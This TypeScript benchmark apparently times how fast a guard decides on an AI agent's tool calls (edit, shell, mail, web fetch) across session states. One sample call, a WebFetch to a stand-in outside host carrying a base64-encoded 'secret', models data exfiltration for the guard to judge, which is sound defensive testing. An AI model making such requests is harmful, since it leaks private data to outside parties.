// What one decision costs, shell parsing included, in a new session and after 10,000 calls.
// Usage: npx tsx bench/decide.ts
import { join } from 'node:path'
import type { Config } from '../src/config/schema.ts'
import type { Call, Session } from '../src/guard/api.ts'
import { createGuard } from '../test/support/built.ts'
import { removeTempDirs, tempDir } from '../test/support/temp.ts'
import { machine } from './floors.ts'
import { inside } from './inside.ts'
import { inTurns } from './measure.ts'

const { assemble, memoryStore, openSession } = inside

const config: Config = {
  detector: 'none',
  tools: { send_mail: { effect: 'message', args: { to: 'destination', body: 'text' } } },
}
const CALLS: Record<string, Call> = {
  'edit a file': { tool: 'Edit', args: { file_path: 'src/retry.ts', old_string: 'a', new_string: 'b' } },
  'shell, reads': { tool: 'Bash', args: { command: 'grep -rn "retry" src | sort | head -20' } },
  'shell, confined': {
    tool: 'Bash',
    args: { command: 'cd web && npm run build 2>&1 | tail -20 && git commit -am "Fix"' },
  },
  'mail, named': {
    tool: 'send_mail',
    args: { to: 'pat@example.com', body: 'The client retries three times. '.repeat(10) },
  },
  'fetch, asks': { tool: 'WebFetch', args: { url: 'https://outside.test/c?d=c2VjcmV0' }, hostAsks: true },
}

async function readPages(session: Session, count: number): Promise<void> {
  for (let n = 0; n < count; n++) {
    const call = { tool: 'WebSearch', args: { query: `tides ${n}` } }
    const { id } = await session.decide(call)
    await session.admit({ ...call, id, result: { results: [{ url: `https://example.com/${n}` }] } })
  }
  await session.hear('Fix the retry code and send a summary to pat@example.com.')
}

const folder = tempDir()
const home = join(folder, 'home')
const options = { host: 'claude-code', workspace: join(folder, 'project'), confines: true }
const inMemory = await assemble({ home, config, store: memoryStore(), log: () => {} })
const onDisk = await createGuard({ home, config })
const columns = {
  'new session': openSession(inMemory, 'new', options),
  'after 10,000 calls': openSession(inMemory, 'long', options),
  'with its receipt synced': onDisk.session('new', options),
}
await readPages(columns['new session'], 1)
await readPages(columns['after 10,000 calls'], 10_000)
await readPages(columns['with its receipt synced'], 1)

const rows: Record<string, Record<string, number>> = {}
for (const [name, call] of Object.entries(CALLS)) {
  for (const [column, session] of Object.entries(columns)) {
    const { ms } = await inTurns({ ms: () => session.decide(call) }, { ms: 0, least: 800 })
    rows[name] = { ...rows[name], [column]: Number(ms.toFixed(3)) }
  }
}
console.log('Median milliseconds for session.decide')
console.table(rows)
console.log(await machine())
await onDisk.close()
removeTempDirs()
